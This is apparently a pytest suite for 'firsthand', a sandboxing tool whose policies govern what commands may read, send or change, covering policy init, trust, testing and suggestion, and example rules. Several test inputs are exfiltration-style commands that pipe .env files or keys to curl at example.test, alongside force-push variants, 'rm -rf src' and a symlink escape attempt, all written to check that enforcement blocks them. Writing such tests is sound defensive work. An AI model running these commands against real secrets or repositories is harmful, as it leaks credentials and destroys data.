"""`init`, `policy check|test|suggest|trust`, and the examples, as a user meets them."""

import json
import subprocess
import sys

from support.user import REPOSITORY, need

GET = "curl -fsS http://example.test/"
EXAMPLES = REPOSITORY / "examples" / "policies"


def test_init_writes_a_file_that_checks_and_governs_the_next_run(user):
    user.write({"package.json": "{}", ".env": "A=1\n"})
    user.firsthand("init")
    said = user.firsthand("policy", "check").stdout
    assert "npm" in said and "rules: this machine can enforce it" in said
    assert "warning" not in said and "not trusted" not in said
    assert "rule no-force-push refused" in user.sh("git push -f", status=126).stderr
    (recorded,) = user.json("events", "last", "--kind", "policy")
    path = user.workspace / "firsthand.yaml"
    assert recorded["texts"] == [path.read_text()]
    assert "already" in user.firsthand("init", status=1).stderr

    marked = path.read_text().split("this rule.\n")
    path.write_text(marked[0] + "this rule.\n" + marked[1].replace("  # ", "  "))
    assert "tests-first" in user.firsthand("policy", "check").stdout
    assert json.loads(user.firsthand("policy", "schema").stdout)["title"] == "firsthand policy"


def test_a_bad_policy_stops_the_run_before_it_starts(user):
    user.write({"firsthand.yaml": "hosts: []\nrulez: ''\n"})
    for done in (user.sh("touch ran", status=125), user.firsthand("policy", "check", status=1)):
        assert "firsthand.yaml:2:1" in done.stderr and "Did you mean `rules`?" in done.stderr
    assert not (user.workspace / "ran").exists()


def test_a_workspaces_file_widens_nothing_until_it_is_trusted_as_it_stands(governed, resolve, web):
    user = governed.user
    (user.home / "notes").write_text("private\n")
    text = "mounts: [~/notes]\nhosts: [example.test]\nrules: 'rule r: block exec \"id\"'\n"
    user.write({"firsthand.yaml": text})
    governed.flags = []
    attempts = {"mount": "cat ~/notes", "host": GET, "rule": "id"}
    assert governed.tries(**attempts) == ["mount", "host", "rule"]
    assert "firsthand policy trust" in user.sh("true").stderr
    assert "it adds mounts: ~/notes" in user.firsthand("policy", "trust").stdout
    assert governed.tries(**attempts, edit="echo '# more' >>firsthand.yaml") == ["rule"]
    assert "protected-change" in [finding["kind"] for finding in user.json("findings", "last")]
    assert governed.tries(**attempts) == ["mount", "host", "rule"]
    user.firsthand("policy", "trust")
    user.firsthand("policy", "trust", "--revoke")
    assert "not trusted" in user.firsthand("policy", "check").stdout


def test_a_run_cannot_reach_the_users_policy_or_leave_a_link_for_the_next(user):
    folder = user.home / ".config" / "firsthand"
    folder.mkdir(parents=True)
    (folder / "firsthand.yaml").write_text("protect: [x]\n")
    script = f"cat {folder}/firsthand.yaml; ln -s {folder}/firsthand.yaml firsthand.yaml"
    assert not user.sh(script, "--mount", f"{user.home}/.config:rw").stdout
    assert "can't be a link" in user.sh("true", status=125).stderr


def test_the_organisations_lock_holds_against_flags(user, tmp_path):
    (tmp_path / "etc").mkdir()
    (tmp_path / "etc" / "firsthand.yaml").write_text("hosts: [pypi]\nlock: [hosts]\n")
    view = [need("bwrap"), "--dev-bind", "/", "/", "--tmpfs", "/etc"]
    view += ["--bind", tmp_path / "etc", "/etc/firsthand", sys.executable, "-m", "firsthand"]
    command = [*view, "run", "--allow-host", "example.test", "--", "true"]
    done = subprocess.run(command, cwd=user.workspace, env=user.env, capture_output=True, text=True)
    assert done.returncode == 125 and "/etc/firsthand/firsthand.yaml:2:8" in done.stderr


def test_host_rules_go_by_method_and_path_and_a_denial_wins(governed, web):
    governed.flags = ["--policy", governed.file]
    governed.file.write_text(
        "hosts:\n  allow: ['GET example.test/docs/**']\n  deny: [example.test/docs/private/**]\n"
    )
    assert governed.tries(
        read=f"{GET}docs/a",
        post=f"{GET}docs/a -d x",
        other=f"{GET}b",
        denied=f"{GET}docs/private/a",
    ) == ["post", "other", "denied"]


def test_a_saved_host_keeps_the_users_comments_and_serves_one_workspace(user):
    path = user.home / ".config" / "firsthand" / "firsthand.yaml"
    path.parent.mkdir(parents=True)
    path.write_text('# mine\nrules: |\n  rule r: block exec "id" because "no"\n')
    save = "import sys; from firsthand.policy.user_files import save_host; save_host(*sys.argv[1:])"
    for host in ("*.a.example", "GET b.example/x", "*.a.example"):
        user.outside(sys.executable, "-c", save, host, user.workspace)
    assert path.read_text().startswith("# mine\nrules: |\n")
    assert "*.a.example, GET b.example/x\n" in user.firsthand("policy", "check").stdout
    assert "example" not in user.firsthand("policy", "check", cwd=user.home).stdout


def test_a_run_with_no_policy_loads_no_parser(user):
    imported = user.sh("true", env={"PYTHONPROFILEIMPORTTIME": "1"}).stderr
    assert "firsthand.policy.locations" in imported
    assert "ruamel" not in imported and "firsthand.policy.language" not in imported


def test_policy_test_foretells_what_enforcement_does(governed, web):
    user = governed.user
    governed.repository()
    governed.programs("pytest")
    user.write({".env": "A=1\n", "vault/key": "k\n"})
    governed.rules(
        """
        source SECRET = file ".env"
        source SECRET = file "vault/**"
        rule local: block connect endpoint "*" if SECRET because "it has read a secret"
        rule tests: block exec "git" "commit"
          unless after exec "pytest" exits 0 since write "src/**"
        rule noted: notify unlink file "*.tmp"
    """,
        "hosts: [example.test]",
    )
    commit = "git commit -q --allow-empty -m a"
    commands = {
        "clean": GET,
        "piped": f"cat .env | tr a b | {GET} -d @-",
        "derived": f"cat .env >/tmp/a; mv /tmp/a /tmp/b; {GET} -d @/tmp/b",
        "substituted": f"x=$(cat .env); {GET}",
        "folder": f"mv vault v; {GET} -d @v/key; s=$?; mv v vault; exit $s",
        "failed": f"pytest false; {commit}",
        "passed": f"pytest true; {commit}",
        "noted": "touch a.tmp; rm a.tmp",
    }
    policy, governed.flags = governed.flags, ["--allow-host", "example.test", "--name", "free"]
    assert not governed.tries(**commands)
    said = user.firsthand("policy", "test", governed.file, "free", status=1).stdout
    assert "connect example.test:80 (4 times)" in said and "local: it has read a secret" in said
    lines = user.firsthand("policy", "test", governed.file, "free", "--json", status=1).stdout
    foretold = [
        (r["rule"], r["effect"], r["operation"]) for r in map(json.loads, lines.splitlines())
    ]
    governed.flags = policy
    assert governed.tries(**commands) == ["piped", "derived", "substituted", "folder", "failed"]
    assert governed.fired() == foretold


def test_a_suggested_policy_passes_its_run_and_little_else(governed, web):
    user = governed.user
    (user.home / "used").write_text("a\n")
    (user.home / "unused").write_text("b\n")
    user.write({"out/.keep": "", "tool.py": "#!/usr/bin/env python3\n", "job.sh": "ls\n"})
    work = {
        "work": f"{GET}docs/a?key=hush >out/a && cat ~/used && ./tool.py && sh job.sh"
        " && echo >'out/\"'"
    }
    governed.flags = ["--allow-host", "example.test", "--mount", "~/used:rw", "--mount", "~/unused"]
    assert not governed.tries(**work)
    governed.file.write_text(user.firsthand("policy", "suggest", "last").stdout)
    assert "hush" not in governed.file.read_text()
    assert "would have passed" in user.firsthand("policy", "test", governed.file, "last").stdout

    (user.home / "empty.yaml").write_text("")
    said = user.firsthand("policy", "test", user.home / "empty.yaml", "last", status=1).stdout
    assert "GET example.test:80/docs/a" in said and "does not mount" in said

    governed.flags = ["--policy", governed.file]
    beyond = {
        "method": f"{GET}docs/a -d x",
        "path": f"{GET}docs/b",
        "mount": "cat ~/unused",
        "writing": "echo >~/used",
        "program": "id",
        "place": "echo >elsewhere",
    }
    assert governed.tries(**work, **beyond) == list(beyond)


def test_the_example_keeps_secrets_local(governed, web):
    governed.file.write_text((EXAMPLES / "secrets-stay-local.yaml").read_text())
    governed.user.write({"a.key": "k\n", "bin/redact": "#!/bin/sh\nwc -c\n"})
    send = f"{GET} -d @-"
    assert governed.tries(
        raw=f"base64 a.key | {send}", redacted=f"cat a.key | redact >b; {send} <b"
    ) == ["raw"]


def test_the_example_refuses_a_forced_push(governed):
    governed.file.write_text((EXAMPLES / "no-force-push.yaml").read_text())
    governed.repository()
    ways = {
        "long": "git push --force origin main",
        "lease": "git -C . push origin main --force-with-lease",
        "short": "git push -fu origin main",
        "joined": "git push -qf origin main",
        "prune": "git push --prune origin main",
        "plus": "git push origin +main",
        "delete": "git push origin :other",
        "alias": "git -c alias.p='push -f' p origin main",
    }
    assert governed.tries(plain="git push origin main main:other", **ways) == list(ways)


def test_the_example_keeps_a_review_read_only(governed):
    governed.file.write_text((EXAMPLES / "read-only-review.yaml").read_text())
    governed.repository()
    assert governed.tries(
        look="git status && git log && git diff && grep -r a src >/tmp/notes",
        edit="sed -i s/1/2/ src/a.py",
        delete="rm -rf src",
        commit="git commit --allow-empty -m a",
    ) == ["edit", "delete", "commit"]
    assert not governed.user.outside("git", "status", "--short")
